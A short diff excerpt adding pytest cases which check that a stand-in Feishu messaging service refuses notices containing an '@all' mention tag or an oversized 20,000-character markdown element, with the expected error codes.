+        ({"tag": "markdown", "content": "<at id=all></at>"}, "11235"),
+        ({"tag": "markdown", "content": "x" * 20_000}, "9499"),
+    ],
+)
+def test_the_stand_in_feishu_is_strict(feishu, element, code):
+    message = Message(cn.render(cn.Notice("en", "red", "Claude", "", "", [])))
+    message.elements.append(element)
+    with pytest.raises(Refusal, match=code):
+        feishu.judge(cn.encode(message))
